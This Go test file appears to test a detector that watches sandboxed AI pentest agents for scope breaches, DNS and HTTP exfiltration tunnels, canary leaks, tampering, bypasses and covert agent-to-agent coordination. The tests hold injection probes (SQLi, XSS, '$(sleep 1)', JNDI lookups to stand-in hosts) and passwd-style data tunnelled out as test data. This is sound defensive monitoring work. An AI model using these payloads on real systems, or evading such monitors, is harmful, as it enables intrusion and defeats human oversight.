package detect

import (
	"bytes"
	"compress/gzip"
	"encoding/base32"
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"slices"
	"strings"
	"testing"
	"time"

	"google.golang.org/protobuf/proto"

	firebreakv1 "github.com/firebreak-dev/firebreak/gen/firebreak/v1"
)

type cases map[string]struct {
	want string
	do   func(*log)
}

func (all cases) run(t *testing.T) {
	for name, c := range all {
		t.Run(name, func(t *testing.T) {
			l := newLog(t, "")
			c.do(l)
			l.want(c.want)
		})
	}
}

var encodings = map[string]func([]byte) string{
	"hex": hex.EncodeToString, "base32": base32.StdEncoding.WithPadding(base32.NoPadding).EncodeToString, "base64": base64.RawURLEncoding.EncodeToString,
}

func zipped(text string) string {
	var out bytes.Buffer
	w := gzip.NewWriter(&out)
	_, _ = w.Write([]byte(text))
	w.Close()
	return out.String()
}

func TestAttempts(t *testing.T) {
	sweep := func(format string) func(*log) {
		return func(l *log) {
			for i := 16; i < 250; i++ {
				l.connect(fmt.Sprintf(format, i))
			}
		}
	}
	denied := func(kind, channel, ground string) func(*log) {
		return func(l *log) {
			l.add(&firebreakv1.Event{Kind: kind, Verdict: "deny", Channel: channel, Ground: ground, Destination: "198.51.100.2:443"})
		}
	}
	cases{
		"in scope":                 {"", func(l *log) { l.connect("198.51.100.2:22"); l.ask("app.shop.test") }},
		"a wrong prefix length":    {"near-miss log", sweep("198.51.100.%d:80")},
		"a wrong number":           {"near-miss log", sweep("198.15.100.%d:80")},
		"a wrong private range":    {"near-miss log", sweep("10.1.3.%d:80")},
		"a wrong IPv6 range":       {"near-miss log", sweep("[2001:db8:1:1::%d]:80")},
		"its reverse names":        {"near-miss log", func(l *log) { l.ask("77.100.51.198.in-addr.arpa") }},
		"a range far away":         {"denied alert", sweep("203.0.113.%d:80")},
		"a name out of scope":      {"denied alert", func(l *log) { l.ask("other.test") }},
		"an exclusion":             {"denied alert", func(l *log) { l.connect("198.51.100.9:80") }},
		"a forged source":          {"denied alert", denied("flow", "internet", "form")},
		"cloud metadata":           {"forbidden alert", func(l *log) { l.connect("169.254.169.254:80") }},
		"metadata after multicast": {"forbidden alert, forbidden alert", func(l *log) { l.connect("239.255.255.250:1900"); l.connect("[fd00:ec2::254]:80") }},
		"a host of ours":           {"forbidden alert", func(l *log) { l.connect("10.9.9.9:7400") }},
		"a mismatch that is held":  {"fronting alert", func(l *log) { l.hold("target", "(mismatch)", "app.shop.test:443", "") }},
		"a mismatch":               {"fronting alert", denied("http", "tooling", "mismatch")},
		"an answer withheld":       {"rebinding alert", denied("dns.answer", "forbidden", "")},
		"a listed name that moves": {"rebinding alert", denied("http", "tooling", "resolution")},
		"a replica's egress":       {"replica-egress alert", func(l *log) { l.replica = "web.replica.test"; l.hold("target-egress", "GET", "other.test:80", "") }},
		"a staging target's":       {"replica-egress alert", func(l *log) { l.sandbox = "staging-h1"; l.hold("target-egress", "GET", "other.test:80", "") }},
		"a replica at metadata":    {"forbidden alert", func(l *log) { l.replica = "web.replica.test"; l.connect("169.254.169.254:80") }},
		"a hold, and its denial": {"held alert", func(l *log) {
			l.hold("target", "POST", "app.shop.test:443", "")
			e := l.exchange(exchange{url: "https://app.shop.test/"})
			e.Verdict, e.GetExchange().Hold = "deny", "hold-1"
			l.add(e)
		}},
		"a hold, and a name that moves": {"held alert, rebinding alert", func(l *log) {
			l.hold("tooling", "POST", "mirror.tools.test:443", "")
			e := l.exchange(exchange{url: "https://mirror.tools.test/"})
			e.Verdict, e.Ground, e.GetExchange().Hold, e.GetExchange().Status = "deny", "resolution", "hold-1", 0
			l.add(e)
		}},
		"around a name in scope": {"near-miss log", func(l *log) {
			l.add(&firebreakv1.Event{Kind: "dns.answer", Verdict: "allow", Channel: "target", Destination: "app.shop.test", Detail: &firebreakv1.Event_Dns{Dns: &firebreakv1.DNSDetail{Answers: []string{"203.0.113.5"}}}})
			sweep("203.0.113.%d:80")(l)
		}},
		"tampering":     {"tamper pause-sandbox", func(l *log) { l.add(&firebreakv1.Event{Kind: "agent.tamper"}) }},
		"in a build":    {"tamper pause-engagement", func(l *log) { l.add(&firebreakv1.Event{Kind: "build.start"}); l.tamper() }},
		"silence":       {"gap alert", func(l *log) { l.add(&firebreakv1.Event{Kind: "agent.silent"}) }},
		"a gap":         {"gap alert", func(l *log) { l.add(&firebreakv1.Event{Kind: "gap"}) }},
		"a lost host":   {"gap alert", func(l *log) { l.add(&firebreakv1.Event{Kind: "sandbox.lost"}) }},
		"a process gap": {"gap alert", func(l *log) { l.add(&firebreakv1.Event{Kind: "process.gap"}) }},
	}.run(t)
}

func TestProbing(t *testing.T) {
	again := func(times int, between func(*log)) func(*log) {
		return func(l *log) {
			l.update("detectors: {near-miss: log}")
			for range times {
				l.connect("198.51.100.77:80")
				between(l)
			}
			l.alerts = slices.DeleteFunc(l.alerts, func(e *firebreakv1.Event) bool { return e.GetKind() == KindFinding })
		}
	}
	command := func(l *log) { l.add(&firebreakv1.Event{Kind: "command.start"}) }
	after := func(d time.Duration) func(*log) { return func(l *log) { l.now = l.now.Add(d) } }
	// Like nmap, it goes back to its first address now and then.
	scan := func(format string, between func(*log)) func(*log) {
		return func(l *log) {
			l.update("detectors: {denied: log}")
			for i := 16; i < 250; i++ {
				if l.connect(fmt.Sprintf(format, i)); i%10 == 0 {
					l.connect(fmt.Sprintf(format, 16))
				}
				between(l)
			}
			l.alerts = slices.DeleteFunc(l.alerts, func(e *firebreakv1.Event) bool { return e.GetKind() == KindFinding })
		}
	}
	cases{
		"a slow scan of a mistyped range": {"", scan("198.51.100.%d:80", after(15*time.Second))},
		"the slowest":                     {"", scan("198.51.100.%d:80", after(5*time.Minute))},
		"one beside other commands":       {"", scan("198.51.100.%d:80", command)},
		"one far from the scope":          {"probing alert", scan("203.0.113.%d:80", after(2*time.Second))},
		"the same mistake five times": {"probing alert", func(l *log) {
			for range 5 {
				scan("198.51.100.%d:80", func(*log) {})(l)
				command(l)
			}
		}},
		"four commands":    {"", again(4, command)},
		"five commands":    {"probing alert", again(5, command)},
		"one long try":     {"probing alert", again(300, after(time.Second))},
		"one short try":    {"", again(200, after(time.Second))},
		"a slip each hour": {"", again(20, after(time.Hour))},
	}.run(t)
}

func TestTunnelsInNames(t *testing.T) {
	prose := []byte(strings.Repeat("root:x:0:0:root:/root:/bin/bash\ndaemon:x:1:1:daemon:/usr/sbin:/usr/sbin/nologin\nThe quick brown fox jumps over the lazy dog, twice.\n", 4))
	for name, encode := range encodings {
		for what, data := range map[string][]byte{"noise": noise(1, 400), "text": prose} {
			for _, size := range []int{10, 30} {
				t.Run(fmt.Sprint(name, " ", what, " ", size), func(t *testing.T) {
					l := newLog(t, "")
					for piece := range slices.Chunk(data, size) {
						l.ask(strings.ToLower(encode(piece)) + ".t.other.test")
					}
					if alerts := l.want("denied alert, tunnel pause-engagement"); len(alerts) == 2 && len(alerts[1].GetAlert().GetEvidence()) < 3 {
						t.Errorf("its evidence is %v", alerts[1].GetAlert().GetEvidence())
					}
				})
			}
		}
	}
	each := func(times int, name func(int) string) func(*log) {
		return func(l *log) {
			for i := range times {
				l.ask(name(i))
			}
		}
	}
	list := strings.Fields("staging internal administration customerportal authentication loadbalancer kubernetes postgresql development webservices")
	cases{
		"the target's own domain": {"", each(50, func(i int) string { return fmt.Sprintf("%x.api.shop.test", noise(i, 20)) })},
		"the listener's":          {"", each(50, func(i int) string { return fmt.Sprintf("%x.cb-1.listener.firebreak.internal", noise(i, 20)) })},
		"a retry":                 {"denied alert", each(50, func(int) string { return fmt.Sprintf("%x.cdn.other.test", noise(0, 16)) })},
		"one id, many names":      {"denied alert", each(50, func(i int) string { return fmt.Sprintf("s%d.%x.other.test", i, noise(0, 16)) })},
		"guessing subdomains":     {"denied alert", each(100, func(i int) string { return list[i%10] + list[i/10] + ".shop.test" })},
		"a list with odd ones": {"denied alert", each(2000, func(i int) string {
			if i%50 == 49 {
				return fmt.Sprintf("%x.shop.test", noise(i, 16))
			}
			return fmt.Sprint("host", i, ".shop.test")
		})},
		"a cloud's names": {"denied alert", each(200, func(i int) string { return fmt.Sprintf("ec2-203-0-113-%d.compute.cloud.test", i) })},
		"IPv6 backwards":  {"denied alert", each(9, func(i int) string { return fmt.Sprint(i, strings.Repeat(".0", 23), ".8.b.d.0.1.0.0.2.ip6.arpa") })},
		"behind a replica": {"tunnel pause-engagement", func(l *log) {
			l.replica = "web.replica.test"
			each(9, func(i int) string { return fmt.Sprintf("%x.other.test", noise(i, 20)) })(l)
		}},
	}.run(t)
}

func TestTunnelsInToolingRequests(t *testing.T) {
	const mirror, paused = "https://mirror.tools.test", "tunnel pause-engagement"
	each := func(make func(i int) []exchange) func(*log) {
		return func(l *log) {
			for i := range 40 {
				for _, x := range make(i) {
					l.send(x)
				}
			}
		}
	}
	one := func(make func(data []byte) exchange) func(*log) {
		return each(func(i int) []exchange { return []exchange{make(noise(i, 30))} })
	}
	b64 := encodings["base64"]
	cases{
		"in a query": {paused, one(func(data []byte) exchange { return exchange{url: mirror + "/simple/?q=" + b64(data)} })},
		"in a header": {paused, one(func(data []byte) exchange {
			return exchange{url: mirror + "/", fields: "X-Trace: " + b64(data) + "\r\n"}
		})},
		"in a path": {paused, one(func(data []byte) exchange { return exchange{url: mirror + "/" + b64(data)} })},
		"as a false hash": {paused, one(func(data []byte) exchange {
			return exchange{url: fmt.Sprintf("%s/simple/%x/", mirror, data), status: 404}
		})},
		"all at once":   {paused, func(l *log) { l.get(mirror + "/?q=" + escape(base64.StdEncoding.EncodeToString(noise(1, 800)))) }},
		"to the target": {"", one(func(data []byte) exchange { return exchange{url: "https://app.shop.test/?q=" + b64(data)} })},
		"wheels": {"", one(func(data []byte) exchange {
			return exchange{url: fmt.Sprintf("%s/packages/ab/cd/%x/toy-1.0-cp312-manylinux2014_x86_64.whl", mirror, data)}
		})},
		"wheels that are refused": {"denied alert", func(l *log) {
			for i := range 40 {
				l.refuse(fmt.Sprintf("%s/packages/ab/cd/%x/toy.whl?X-Amz-Signature=%x", mirror, noise(i, 30), noise(-i, 30)))
			}
		}},
		"data that is refused": {"denied alert, " + paused, func(l *log) { l.refuse(mirror + "/?q=" + escape(base64.StdEncoding.EncodeToString(noise(1, 800)))) }},
		"a host that is down": {"", one(func(data []byte) exchange {
			return exchange{url: fmt.Sprintf("%s/packages/ab/cd/%x/toy.whl", mirror, data), status: 503}
		})},
		"Go modules": {"", one(func(data []byte) exchange {
			return exchange{url: fmt.Sprintf("%s/lab.test/toy/@v/v0.0.0-20300131120000-%x.info", mirror, data[:6]), status: 404}
		})},
		"apt by hash": {"", one(func(data []byte) exchange {
			return exchange{url: fmt.Sprintf("%s/dists/main/by-hash/SHA256/%xabcd", mirror, data), status: 404}
		})},
		"a client that traces": {"", one(func(data []byte) exchange {
			return exchange{url: mirror + "/", fields: fmt.Sprintf("traceparent: 00-%x-%x-01\r\n", data[:16], data[16:24])}
		})},
		"signed URLs": {"", one(func(data []byte) exchange { return exchange{url: fmt.Sprintf("%s/f?X-Amz-Signature=%x", mirror, data)} })},
		"a registry": {"", each(func(i int) []exchange {
			blob, token := fmt.Sprintf("%s/v2/toy/blobs/sha256:%x", mirror, noise(i, 32)), b64(noise(-i, 300))
			return []exchange{
				{url: mirror + "/token", answer: zipped(`{"token": "` + token + `"}`)},
				{method: "HEAD", url: blob, status: 404},
				{url: blob, fields: "Cookie: t=" + token + "\r\n", status: 307, answerFields: "Location: /cdn?verify=" + b64(noise(i+99, 90)) + "\r\n"},
				{url: mirror + "/cdn?verify=" + b64(noise(i+99, 90))},
			}
		})},
	}.run(t)
}

func TestMarkers(t *testing.T) {
	for name, encode := range encodings {
		for before := range 5 {
			l := newLog(t, "")
			l.get("https://mirror.tools.test/?q=" + encode([]byte("xyzzy"[:before]+canary+"\n")))
			if alerts := l.want("canary pause-engagement"); len(alerts) == 1 && strings.Contains(alerts[0].GetReason(), canary) {
				t.Errorf("%s: the reason gives it away", name)
			}
		}
	}
	key := func(l *log) string { return l.stored.GetCredentials()[0].GetPlaceholder() }
	withKey := func(url string) func(*log) {
		return func(l *log) { l.send(exchange{url: url, fields: "X-Key: " + key(l) + "\r\n"}) }
	}
	post := func(url, body string) func(*log) { return func(l *log) { l.send(exchange{url: url, body: body}) } }
	const paused = "canary pause-engagement"
	cases{
		"in a name":             {"denied alert, " + paused, func(l *log) { l.ask(strings.ToLower(canary) + ".other.test") }},
		"across labels":         {"denied alert, " + paused, func(l *log) { l.ask(fmt.Sprintf("%x.%x.other.test", canary[:9], canary[9:])) }},
		"escaped":               {paused, post("https://login.vendor.test/", strings.ReplaceAll(canary, "-", "%2d"))},
		"compressed":            {paused, post("https://login.vendor.test/", zipped(strings.Repeat(canary, 20)))},
		"in what is held":       {"held alert, " + paused, func(l *log) { l.hold("internet", "POST", "other.test:443", "POST / HTTP/1.1\r\n\r\n"+canary) }},
		"to a real service":     {paused, func(l *log) { l.replica = "web.replica.test"; post("https://payments.test/", canary)(l) }},
		"to a peer":             {"", func(l *log) { l.replica = "web.replica.test"; post("http://db.replica.test/", canary)(l) }},
		"to the target":         {"", post("https://app.shop.test/", canary)},
		"to the model":          {"", post("https://api.model.test/", canary)},
		"to the board":          {"", post("http://board.firebreak.internal/topics/a", canary)},
		"coming in":             {"", func(l *log) { l.send(exchange{url: "https://mirror.tools.test/", answer: canary}) }},
		"a key to its peer":     {"", withKey("https://app.shop.test/")},
		"a key to the model":    {"", withKey("https://api.model.test/")},
		"a key to other target": {"wrong-peer alert", withKey("https://v2.api.shop.test/")},
		"a key to a mirror":     {"placeholder pause-engagement", withKey("https://mirror.tools.test/")},
		"a key as a password": {"placeholder pause-engagement", func(l *log) {
			l.send(exchange{url: "https://login.vendor.test/", fields: "Authorization: Basic " + base64.StdEncoding.EncodeToString([]byte("bob:"+key(l))) + "\r\n"})
		}},
	}.run(t)
}

func TestAttacksOnOtherChannels(t *testing.T) {
	for _, probe := range []string{
		"1' OR '1'='1", "1 UNION ALL SELECT NULL", "1 AND 4711=4711", "<script>marker</script>", "<img src=x onerror=marker>", "../../../marker",
		"x; id", "$(sleep 1)", "${jndi:marker}", "{{7*7}}", `<!ENTITY x SYSTEM "marker">`,
	} {
		t.Run(probe, func(t *testing.T) {
			l := newLog(t, "")
			l.get("https://app.shop.test/?q=" + escape(probe))
			l.send(exchange{url: "https://api.model.test/v1/messages", body: probe})
			l.send(exchange{url: "http://board.firebreak.internal/topics/a", body: probe})
			l.send(exchange{url: "https://login.vendor.test/", fields: "Referer: https://app.shop.test/?q=" + escape(probe) + "\r\n"})
			l.want("")
			l.get("https://mirror.tools.test/?q=" + escape(probe))
			l.get("https://api.model.test/?q=" + escape(escape(probe)))
			l.get("http://board.firebreak.internal/messages?after=" + escape(probe))
			l.send(exchange{url: "https://login.vendor.test/", body: "user=" + escape(probe)})
			l.want("attack alert, attack alert, attack alert, attack alert")
		})
	}
	l := newLog(t, "")
	l.send(exchange{url: "https://mirror.tools.test/pool/g++_12~rc1.deb?a=1&id=2", fields: "Cookie: a=b; id=7; sh=1\r\nX-Client: Mozilla/5.0 (X11; Linux) {\"python\": \"3.11\"}\r\n"})
	l.want("")
}

func TestCallbackHosts(t *testing.T) {
	for text, foreign := range map[string]bool{
		"http://other.test/x": true, "//other.test": true, "${jndi:ldap://a.other.test/x}": true, "http://app.shop.test@203.0.113.7:81/": true,
		"http://[2001:db8:9::1]/": true, `https:\/\/other.test`: true, "nslookup abc.oast.fun": true, "http://listener.firebreak.internal.other.test": true,
		"http://cb-2.callbacks.ours.test": true,

		"http://cb-1.listener.firebreak.internal/": false, "http://cb-1.callbacks.ours.test": false, "https://v2.api.shop.test/": false,
		"https://login.vendor.test/": false, "http://198.51.100.3/": false, "http://db.replica.test": false, "http://localhost/": false,
		"http://169.254.169.254/": false, "http://www.w3.org/2001/XMLSchema": false, "a//b.txt": false, "file:///etc/hosts": false, "https://payments.test": false,
	} {
		for place, x := range map[string]exchange{
			"query": {url: "https://app.shop.test/fetch?url=" + escape(text)}, "body": {url: "https://app.shop.test/", body: `{"url": "` + text + `"}`},
			"header": {url: "https://app.shop.test/", fields: "X-Next: url=" + text + "\r\n"},
		} {
			t.Run(place+" "+text, func(t *testing.T) {
				l := newLog(t, "")
				l.add(&firebreakv1.Event{Kind: "callback.mint", Detail: &firebreakv1.Event_Callback{Callback: &firebreakv1.CallbackDetail{Name: "cb-1"}}})
				l.send(x)
				l.want(map[bool]string{true: "callback-host alert"}[foreign])
			})
		}
	}
}

func TestCoordination(t *testing.T) {
	const text, page = "second agent: you take the billing host, I'll stay", "https://app.shop.test/comments"
	const shown = "<p>second agent: you take the billing host, I&#39;ll stay</p>"
	talk := func(write, read exchange, reader string) func(*log) {
		return func(l *log) {
			l.send(write)
			l.sandbox = reader
			l.send(read)
		}
	}
	form, read := exchange{url: page, body: "name=x&text=" + escape(text)}, exchange{url: page, answer: shown}
	const board, listener = "http://board.firebreak.internal/topics/a", "http://listener.firebreak.internal/names"
	cases{
		"in a form":            {"coordination alert", talk(form, read, "sb-b")},
		"in JSON":              {"coordination alert", talk(exchange{url: page, body: `{"text": "` + text + `"}`}, exchange{url: page, answer: zipped(shown)}, "sb-b")},
		"through the listener": {"coordination alert", talk(exchange{url: listener, body: text}, read, "sb-b")},
		"read by its writer":   {"", talk(form, read, "sb-a")},
		"on the board":         {"", talk(exchange{url: board, body: text}, exchange{url: board, answer: text}, "sb-b")},
		"forks of one tool":    {"", talk(form, exchange{url: page + "?q=" + escape(text), answer: shown}, "sb-b")},
		"a form's own token":   {"", talk(exchange{url: page, body: "csrf_token=" + escape(text)}, read, "sb-b")},
		"another page":         {"", talk(form, exchange{url: page, answer: "<p>second agent: nothing else here is the same</p>"}, "sb-b")},
	}.run(t)
}

// A proxy's fault is made up here: it says that it let through what policy refuses.
func TestBypasses(t *testing.T) {
	l := newLog(t, "")
	flow := proto.CloneOf(l.connect("203.0.113.7:22"))
	l.want("denied alert")
	flow.Verdict, flow.Channel = "allow", "target"
	l.add(flow)
	l.want("bypass pause-engagement")

	l.sandbox = "sb-b"
	upload := l.exchange(exchange{url: "https://mirror.tools.test/upload", body: "x"})
	upload.PolicyVersion, upload.GetExchange().Hold = 1, "hold-1"
	l.add(upload)
	l.want("")
	l.sandbox = ""
	end := l.add(&firebreakv1.Event{Kind: "hold.end", Detail: &firebreakv1.Event_Hold{Hold: &firebreakv1.HoldDetail{Id: "hold-1"}}})
	for _, alert := range l.want("bypass pause-engagement") {
		if alert.GetSandbox() != "sb-b" || !slices.Equal(alert.GetAlert().GetEvidence(), []uint64{upload.GetId(), end.GetId()}) {
			t.Errorf("got %v", alert)
		}
	}
}
